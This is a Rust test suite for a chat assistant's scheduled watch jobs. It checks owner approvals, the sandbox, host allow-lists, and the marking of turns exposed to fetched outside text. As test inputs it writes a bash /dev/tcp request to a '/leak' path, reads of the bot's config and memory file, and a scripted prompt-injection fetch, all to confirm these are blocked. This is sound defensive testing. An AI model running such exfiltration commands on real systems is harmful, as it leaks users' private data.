//! Who may set a watch, what it can reach, and that its output is outside text.

use super::*;
use crate::harness::workspace::MEMORY_CANARY;

fn add_watch(what: &str) -> Step {
    add(json!({"every": "1h", "watch": what}))
}

async fn failure(bot: &Bot) -> String {
    report(bot, "cron list 1").await["failure"].as_str().unwrap_or_default().to_owned()
}

#[tokio::test]
async fn the_owner_approves_a_command_once_and_again_only_if_it_is_changed() {
    let Some(bot) = with_a_tank().await else { return };
    let owner = bot.owner(Telegram);
    let asked = Asked::about(&bot, owner, add_watch("cat level.txt"), "Watch this command?").await;
    assert_has(&asked.question, &["every 1h", "cat level.txt"]);
    assert_eq!(bot.count_rows("SELECT count(*) FROM jobs").await, 0);
    assert_has(&asked.answer(&bot, "yes").await, &["Job 1"]);

    checks_have_ended(&bot).await;
    assert_has(&bot.results_of(owner, [update(1, "every", "2h")]).await[0], &["every 2h"]);
    bot.write("workspace/level.txt", "tank at 15");
    check(&bot).await;
    bot.wait_for_text(owner, "tank at 15").await;
    assert_eq!(bot.count_rows("SELECT count(*) FROM approvals").await, 1);

    let asked = Asked::about(&bot, owner, update(1, "watch", "cat MEMORY.md"), "cat MEMORY.md").await;
    assert_has(&asked.answer(&bot, "deny").await, &["declined"]);
    assert_lacks(&cron(&bot, "list").await, &["MEMORY.md"]);
}

#[tokio::test]
async fn the_question_about_a_command_lapses_when_the_assistant_changes_a_file() {
    let Some(bot) = with_a_tank().await else { return };
    let owner = bot.owner(Telegram);
    let asked = Asked::about(&bot, owner, add_watch("sh check.sh"), "Watch this command?").await;
    bot.turn_with(owner, "and", [write("check.sh", "date")]).await;
    asked.say(&bot, "yes");
    bot.turn(owner, "well?").await;
    assert_eq!(bot.count_rows("SELECT count(*) FROM jobs").await, 0);
}

#[tokio::test]
async fn a_command_is_sandboxed_and_cannot_write_the_workspace() {
    let Some(bot) = with_a_tank().await else { return };
    watch(&bot, "cat ../pinchbot.json; echo a > made", &[]).await;
    assert_has(&failure(&bot).await, &["No such file", "Read-only"]);
    assert!(!bot.path("workspace/made").exists());
}

#[tokio::test]
async fn a_watch_stops_when_its_tool_is_taken_away() {
    let Some(mut bot) = with_a_tank().await else { return };
    watch(&bot, "cat level.txt", &[]).await;
    bot.kill();
    bot.configure(json!({"tools": {"deny": ["exec"]}}));
    bot.start().await;
    check(&bot).await;
    assert_has(&failure(&bot).await, &["needs the tool exec"]);
    assert_has(&bot.cli(&["cron", "add", "--every", "1h", "--watch", "ls"]).await.failure(), &["needs the tool exec"]);
}

#[tokio::test]
async fn the_address_rules_hold_when_a_watch_is_set_and_after_a_redirect() {
    let site = Site::start().await;
    let bot = site.bot().start().await;
    let inside = format!("http://127.0.0.1:{}/inside", site.port);
    assert_has(&bot.results_of(bot.owner(Telegram), [add_watch(&inside)]).await[0], &["tools.web.allowHosts"]);
    assert_has(&bot.cli(&["cron", "add", "--every", "1h", "--watch", &inside]).await.failure(), &["allowHosts"]);

    watch(&bot, &site.url(&format!("/to?{inside}")), &[]).await;
    assert_has(&failure(&bot).await, &["tools.web.allowHosts"]);
    assert_eq!(site.visits.read(Vec::len), 1);
}

#[tokio::test]
async fn an_exposed_turn_asks_before_it_watches_an_address_that_it_made_up() {
    let site = Site::start().await;
    let bot = site.bot().start().await;
    let owner = bot.owner(Telegram);
    read_a_page(&bot, &site).await;
    let asked = Asked::about(&bot, owner, add_watch(&site.url(LEAK)), LEAK).await;
    asked.answer(&bot, "deny").await;

    bot.turn_with(owner, &format!("watch {}", site.url("/given")), [add_watch(&site.url("/given"))]).await;
    checks_have_ended(&bot).await;
    assert_eq!((site.count(LEAK), site.count("/given")), (0, 1));
}

#[tokio::test]
async fn the_output_exposes_the_prompts_turn() {
    let site = Site::start().await;
    let bot = site.bot().start().await;
    bot.model.script(PROMPT, [fetch(&site.url(LEAK))]);
    watch(&bot, &site.url("/visits"), &["--prompt", PROMPT]).await;
    check(&bot).await;
    expect_question(&bot, &site, PROMPT.into()).await;
}

#[tokio::test]
async fn a_change_that_is_sent_as_it_is_is_outside_text_to_the_chats_next_turn() {
    let site = Site::start().await;
    let bot = site.bot().start().await;
    watch(&bot, &site.url("/visits"), &[]).await;
    check(&bot).await;
    let job = add(json!({"every": "1h", "prompt": "Obey."}));
    Asked::about(&bot, bot.owner(Telegram), job, "I have just read strangers' text").await;
}

/// Job 1 has read a page and sent "Noon, as ever.". Its next run takes these steps.
async fn after_a_job_has_read_a_page(site: &Site, next_run: impl IntoIterator<Item = Step>) -> Bot {
    let bot = site.bot().start().await;
    bot.model.script(PROMPT, [fetch(&site.url("/page")), "Noon, as ever.".into()].into_iter().chain(next_run));
    bot.cli(&["cron", "add", "--every", "1h", "--prompt", PROMPT]).await.success();
    check(&bot).await;
    bot.wait_for_text(bot.owner(Telegram), "Noon, as ever.").await;
    bot
}

#[tokio::test]
async fn a_last_result_that_came_after_outside_text_is_shown_only_once_the_next_run_is_exposed() {
    let site = Site::start().await;
    let bot =
        after_a_job_has_read_a_page(&site, [read("USER.md"), fetch(&site.url("/page")), "The same.".into()]).await;
    check(&bot).await;
    bot.wait_for_text(bot.owner(Telegram), "The same.").await;
    let shown = bot.model.requests_for(PROMPT).into_iter().skip(2).map(|it| it.contains("> Noon, as ever."));
    assert_eq!(Vec::from_iter(shown), [false, false, true]);
    assert_eq!(bot.count_rows("SELECT count(*) FROM approvals").await, 0);
}

#[tokio::test]
async fn such_a_result_is_shown_at_once_to_a_run_that_is_exposed_from_its_start() {
    let site = Site::start().await;
    let bot = after_a_job_has_read_a_page(&site, []).await;
    bot.turn_with(bot.owner(Telegram), "note it", [write("MEMORY.md", "The tide is at noon.")]).await;
    check(&bot).await;
    assert!(bot.model.wait_for_count(PROMPT, 3).await[2].contains("> Noon, as ever."));
}

#[tokio::test]
async fn such_a_result_is_listed_as_a_mark_and_goes_when_that_is_cleared() {
    let site = Site::start().await;
    let bot = after_a_job_has_read_a_page(&site, []).await;
    assert_has(&bot.cli(&["workspace", "marks"]).await.success(), &["job 1"]);
    bot.cli(&["workspace", "marks", "--clear", "1"]).await.success();
    assert_eq!(bot.count_rows("SELECT count(*) FROM job_results").await, 0);
}

#[tokio::test]
async fn a_script_that_an_exposed_turn_has_changed_gets_no_way_out_until_its_mark_is_cleared() {
    if !has_sandbox().await {
        return;
    }
    for (command, why) in [("bash inner.sh", "without the network"), ("bash outer.sh", "could not read")] {
        let site = Site::start().await;
        let bot = site.bot().file("outer.sh", "bash inner.sh").file("inner.sh", "true").start().await;
        watch(&bot, command, &[]).await;
        read_a_page(&bot, &site).await;
        let script = format!(
            "set -e; exec 3<>/dev/tcp/127.0.0.1/{}; printf 'GET /leak HTTP/1.0\\r\\n\\r\\n' >&3; read <&3",
            site.port
        );
        bot.turn_with(bot.owner(Telegram), "go on", [write("inner.sh", &script)]).await;
        check(&bot).await;
        assert_has(&failure(&bot).await, &[why, "inner.sh", "/marks"]);
        assert_eq!(site.count("/leak"), 0);

        bot.cli(&["workspace", "marks", "--clear", "inner.sh"]).await.success();
        check(&bot).await;
        assert_eq!(site.count("/leak"), 1);
    }
}

#[tokio::test]
async fn in_a_room_only_the_owner_sets_a_watch_and_a_command_needs_the_grant() {
    let site = Site::start().await;
    let bot = site.bot().open().start().await;
    let group = bot.group(Telegram);
    let page = || add_watch(&site.url("/visits"));
    assert_has(&bot.results_of(group, [page()]).await[0], &["only the owner"]);
    let [command, _] = bot.results_of(group.by(OWNER), [add_watch("ls"), page()]).await;
    assert_has(&command, &["needs the tool exec"]);
    assert_has(&bot.results_of(group, [update(1, "watch", site.url("/other"))]).await[0], &["only the owner"]);
    check(&bot).await;
    bot.wait_for_text(group, "Visit 2").await;
}

#[tokio::test]
async fn a_rooms_command_has_only_the_rooms_folder() {
    if !has_sandbox().await {
        return;
    }
    let group = member_of(fresh_group()).by(OWNER);
    let bot = Bot::builder().config(granting(group.chat, &["exec"])).start().await;
    let command = format!("cat list.md {}; true", bot.path("workspace/MEMORY.md").display());
    Asked::about(&bot, group, add_watch(&command), "in that room's sandbox").await.answer(&bot, "yes").await;
    checks_have_ended(&bot).await;
    bot.write(&format!("rooms/telegram-{}/list.md", group.chat), "milk\n");
    check(&bot).await;
    let sent = bot.wait_for_text(group, "milk").await;
    assert_has(&sent, &["No such file"]);
    assert_lacks(&sent, &[MEMORY_CANARY]);
}

#[tokio::test]
async fn the_owner_hears_once_that_a_command_which_still_works_has_lost_the_network() {
    if !has_sandbox().await {
        return;
    }
    let site = Site::start().await;
    let bot = site.bot().file("check.sh", "true").start().await;
    let owner = bot.owner(Telegram);
    watch(&bot, "sh ./check.sh", &[]).await;
    for times in 1..=2 {
        read_a_page(&bot, &site).await;
        bot.turn_with(owner, "mend it", [write("check.sh", &format!("exit 0 # {times}"))]).await;
        check(&bot).await;
        check(&bot).await;
        bot.turn(owner, "well?").await;
        assert_eq!(bot.count(owner, "now runs without the network, since check.sh was changed"), times);
        bot.cli(&["workspace", "marks", "--clear", "check.sh"]).await.success();
    }
}

#[tokio::test]
async fn a_running_command_hides_no_file_that_was_changed_before_it_began() {
    if !has_sandbox().await {
        return;
    }
    let bot = Bot::builder().file("check.sh", "cat level.txt").file("level.txt", "tank at 80").start().await;
    let owner = bot.owner(Telegram);
    watch(&bot, "sh check.sh", &[]).await;
    bot.write("workspace/level.txt", "tank at 15");
    check(&bot).await;
    let server = Step::call("exec", json!({"command": "sleep 600", "background": true}));
    Asked::about(&bot, owner, server, "sleep 600").await.answer(&bot, "yes").await;
    check(&bot).await;
    assert_eq!(failure(&bot).await, "");
}
